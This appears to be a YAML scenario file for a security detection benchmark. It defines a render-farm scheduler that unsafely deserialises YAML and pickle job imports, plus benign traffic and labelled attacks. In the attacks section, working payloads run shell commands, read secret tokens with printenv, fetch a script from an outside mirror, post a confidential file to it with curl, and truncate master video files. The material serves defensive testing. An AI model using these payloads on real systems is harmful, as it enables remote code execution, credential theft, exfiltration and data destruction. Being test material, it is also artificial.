title: A render farm that builds whatever objects an imported job names
weakness: deserialisation of untrusted YAML and pickles
cwe: 502
closed_by: Both loaders read a Python object as an empty value, and call nothing.
split: validation
needs:
  /usr/lib/python3/dist-packages/flask: python3-flask
  /usr/lib/python3/dist-packages/yaml: python3-yaml
  curl: curl
values:
  farm: "/mnt/@{pick('farm', 'render', 'prod')}"
  api: "@{pick('v1', 'api/v2', 'queue')}"
  trial: "@{pick('dry_run', 'validate_only', 'check_only')}"
  token_name: "@{pick('STORAGE_SECRET', 'LICENCE_TOKEN', 'FARM_API_SECRET')}"
  token: "@{hex(24)}"
  shots: sh010 sh020 sh030 sh040
  script: "@{farm}/embargo/@{pick('finale', 'ending', 'trailer')}.txt"
  plot: "CONFIDENTIAL: the @{word()} was a dream"
  apply: "!!python/object/apply:"
hosts:
  scheduler:
    accounts: [wrangler]
    copies: {farm.py.j2: /opt/scheduler/farm.py}
    files: {"@{script}": "@{plot}\n"}
    setup: |
      mkdir -p @{farm}/queue @{farm}/cache @{farm}/masters
      for shot in @{shots}; do
        mkdir -p @{farm}/shots/$shot/frames
        echo "$shot: rim light approved, grain to follow" >@{farm}/shots/$shot/notes.txt
        echo 40/96 >@{farm}/shots/$shot/progress
        touch @{farm}/shots/$shot/frames/0001.exr @{farm}/shots/$shot/frames/0002.exr
        echo "graded master" >@{farm}/masters/$shot.mov
      done
      chown -R wrangler @{farm}
    services:
      http: {server: gunicorn, settings: {root: /opt/scheduler, app: "farm:app", user: wrangler}}
  client:
    network: outside
    traced: false
    files:
      /srv/files/brick.mtl: "newmtl brick\nKd 0.6 0.2 0.1\n"
      /srv/files/water.osl: "shader water(output color c = 0) { c = noise(P); }\n"
    services:
      http: {server: partner}
  mirror:
    network: outside
    traced: false
    files:
      /srv/files/agent.sh: "#!/bin/sh\nid\n"
      /srv/files/p: ""
    services:
      http: {server: partner}

ordinary:
  nodes:
    run: curl -f '@{scheduler.http.url}/@{api}/nodes?pool=@{word()}'
  old_address:
    weight: 0.3
    run: curl @{scheduler.http.url}/@{pick('v0/nodes', api ~ '/shots', 'dashboard')}
  check_job:
    vary:
      # A priority in words is an honest mistake, and the importer fails on it.
      body: "title: @{word()} turntable\npriority: @{pick(number(1, 99), number(1, 99), number(1, 99), 'high')}\n"
    run: &check_yaml >-
      curl '@{scheduler.http.url}/@{api}/import?@{trial}=1' -H Content-Type:text/yaml
      --data-binary @{body | quote}
  import_tagged_job:
    look_alike: true
    weight: 2
    vary:
      extra: >-
        @{pick('size: !!python/tuple [1920, 1080]', 'take: !!str 007', 'needs: {os: linux, python: "3.11"}',
               'layers: !!set {beauty, depth}', 'output: ' ~ farm ~ '/shots/sh020/frames')}
      body: "title: @{word()} @{pick('comp', 'particle system', 'object pass')}\n@{extra}\n"
    run: >-
      curl -f '@{scheduler.http.url}/@{api}/import@{pick('', '?' ~ trial ~ '=1')}'
      -H Content-Type:text/yaml --data-binary @{body | quote}
  import_old_job:
    look_alike: true
    weight: 1.5
    vary:
      start: "@{pick('(d', 'ccollections\\nOrderedDict\\n(tR')}"
      body: "@{start}Vtitle\nV@{word()} lighting\nsVpriority\nI@{number(1, 99)}\ns."
    run: >-
      curl -f '@{scheduler.http.url}/@{api}/import@{pick('', '?' ~ trial ~ '=1')}'
      -H Content-Type:application/python-pickle --data-binary @{body | quote}
  run_task:
    look_alike: true
    weight: 2.5
    vary: {task: "@{pick('list-frames', 'settle', 'show-colour', 'deliver')}"}
    run: curl -f -X POST @{scheduler.http.url}/@{api}/shots/@{pick(shots.split())}/@{task}
  cache_texture:
    look_alike: true
    run: curl -f -X PUT @{scheduler.http.url}/@{api}/textures/@{pick('brick.mtl', 'water.osl')}
  reset_progress:
    look_alike: true
    weight: 0.6
    run: curl -f -X DELETE @{scheduler.http.url}/@{api}/shots/@{pick(shots.split())}/progress

attacks:
  scan_consoles:
    summary: Asks for the script consoles and debug pages of other job servers.
    tactic: reconnaissance
    technique: T1595.002
    vary:
      path: >-
        @{pick('actuator/heapdump', 'jenkins/scriptText', 'invoker/JMXInvokerServlet',
               'jmx-console/HtmlAdaptor', '.aws/credentials')}
    run: curl @{scheduler.http.url}/@{path}
    sign: "/@{path}"
  delay_import:
    summary: Names a call that starts a short sleep.
    tactic: initial_access
    technique: T1190
    vary:
      seconds: "0.0@{number(12, 30)}"
      call: >-
        @{apply}@{pick('os.system ["sleep ' ~ seconds ~ '"]', 'subprocess.call [[sleep, "' ~ seconds ~ '"]]')}
      body: &unused "title: @{word()} comp\n@{pick('camera', 'frames', 'pool')}: @{call}\n@{pick('', '', 'priority: top')}"
    run: *check_yaml
    sign: "@{call}"
    operation: {relation: PROCESS_EXEC, shows: [bin/sleep, "sleep @{seconds}"]}
  list_folder:
    summary: Sends a pickle that lists a folder into a field that is never shown.
    tactic: discovery
    technique: T1083
    after: [delay_import]
    vary:
      command: "ls @{pick('/home', '/opt', '/var/spool')}"
      call: "csubprocess\n@{pick('getoutput', 'getstatusoutput')}\n(V@{command}\ntR"
      body: "(dVtitle\nV@{word()} lighting\nsVpool\n@{call}s."
    run: &check_pickle >-
      curl '@{scheduler.http.url}/@{api}/import?@{trial}=1'
      -H Content-Type:application/python-pickle --data-binary @{body | quote}
    sign: "@{call}"
    operation: {relation: PROCESS_EXEC, shows: [bin/ls, "@{command}"]}
  call_out:
    summary: Has the scheduler ask a host outside for an empty page.
    tactic: command_and_control
    technique: T1071.001
    after: [delay_import]
    vary:
      call: '@{apply}urllib.request.urlopen ["@{mirror.http.url}/p?@{number(1, 999)}"]'
      body: *unused
    run: *check_yaml
    sign: "@{call}"
    operation: &called {relation: NET_CONNECT, shows: ["->@{mirror.address}:"]}
  show_secret:
    summary: Sends a pickle that makes a secret from the environment the job's title.
    tactic: credential_access
    technique: T1552
    after: [list_folder]
    vary:
      call: "csubprocess\ngetoutput\n(Vprintenv @{pick('', 'HOME ', 'PATH ')}@{token_name}\ntR"
      body: "(dVtitle\n@{call}sVpriority\nI@{number(1, 99)}\ns."
    run: *check_pickle
    sign: "@{call}"
    operation: {relation: PROCESS_EXEC, shows: [bin/printenv, "@{token_name}"]}
    consequence: {relation: NET_SEND, shows: ["@{token}"]}
  fetch_script:
    summary: Downloads a script from outside into a temporary folder.
    tactic: command_and_control
    technique: T1105
    after: [call_out]
    vary:
      file: "@{pick('/tmp', '/var/tmp', '/dev/shm')}/@{word()}.sh"
      call: '@{apply}urllib.request.urlretrieve ["@{mirror.http.url}/agent.sh", @{file}]'
      body: *unused
    run: *check_yaml
    sign: "@{call}"
    operation: *called
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
  leak_script:
    summary: Posts an unreleased script to a host outside.
    tactic: exfiltration
    technique: T1041
    after: [call_out]
    vary:
      call: '@{apply}subprocess.call [[curl, -so, /dev/null, -d, "@@{script}", "@{mirror.http.url}/@{word()}"]]'
      body: *unused
    run: *check_yaml
    sign: "@{call}"
    operation: {relation: PROCESS_EXEC, shows: [bin/curl, "@{script}"]}
    consequence: {relation: NET_SEND, shows: ["@{plot}"]}
  empty_master:
    summary: Sends a pickle that cuts a finished shot down to nothing.
    tactic: impact
    technique: T1485
    after: [list_folder]
    vary:
      file: "@{farm}/masters/@{pick(shots.split())}.mov"
      call: "c@{pick('os', 'posix')}\ntruncate\n(V@{file}\nI0\ntR"
      body: "(dVtitle\nV@{word()} grade\nsVcamera\n@{call}s."
    run: *check_pickle
    sign: "@{call}"
    operation: &emptied {relation: FILE_WRITE, shows: ["file:@{file}"]}
    consequence: *emptied
